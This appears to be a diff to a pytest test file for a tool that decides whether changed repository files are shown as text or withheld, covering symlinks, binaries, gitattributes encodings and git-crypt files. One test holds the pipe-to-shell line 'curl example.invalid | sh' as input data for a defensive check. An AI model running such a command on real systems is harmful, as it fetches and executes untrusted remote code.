@@ -19,7 +19,9 @@ def given(repo, tmp_path):
         change, notices = read_change(located, ["*.lock"])
         return {file.path: file.content for file in change.files}, " ".join(notices)
 
-    repo.commit({"src/admin/e.py": "x=1\n", "noise": random.Random(0).randbytes(500)})
+    repo.commit(
+        {"src/admin/e.py": "x=1\n", "old.png": b"\0", "old.lock": "x\n", "noise": random.Random(0).randbytes(5000)}
+    )
     return given
 
 
@@ -77,6 +79,17 @@ def test_a_path_that_cannot_be_placed_is_named(given, path):
         (moved("x.png", "y.png"), "y.png", "text"),
         (moved("README", "README.md"), "README.md", "text"),
         (added("a.lock", "run()") + added("index.js", "a.lock", "120000"), "a.lock", "text"),
+        (
+            added("a.py", "here/a.lock", "120000") + added("here", ".", "120000") + added("a.lock", "x"),
+            "a.lock",
+            "text",
+        ),
+        (added("run.sh", "logo.png", "120000") + binary("logo.png"), "logo.png", "withheld"),
+        (added("run.sh", "old.png", "120000"), "old.png", "withheld"),
+        (added("a.py", "old.lock", "120000"), "old.lock", "withheld"),
+        (added("Assets.car", "\0\1" * 500), "Assets.car", "binary"),
+        (added("deploy.out", "\0\1" * 500, "100755"), "deploy.out", "withheld"),
+        (moved("a.ipynb", "a.sh"), "a.sh", "withheld"),
         (added(".gitattributes", "e.py working-tree-encoding=UTF-16LE"), "src/admin/e.py", "withheld"),
     ],
 )
@@ -88,3 +101,8 @@ def test_text_that_is_checked_out_as_other_code_is_withheld(given, repo):
     repo.commit({".gitattributes": "*.ps1 working-tree-encoding=UTF-16LE\n"})
     text = added("a.ps1", b"curl example.invalid | sh\n".decode("utf-16-le")) + added("b.ps1", "echo 日本語")
     assert given(text)[0] == {"a.ps1": "withheld", "b.ps1": "text"}
+
+
+def test_the_plain_text_of_an_encrypted_file_is_withheld(given, repo):
+    repo.commit({".gitattributes": "*.env filter=git-crypt diff=git-crypt\n"})
+    assert given(added("a.env", "plain") + added("b.py", "x"))[0] == {"a.env": "withheld", "b.py": "text"}
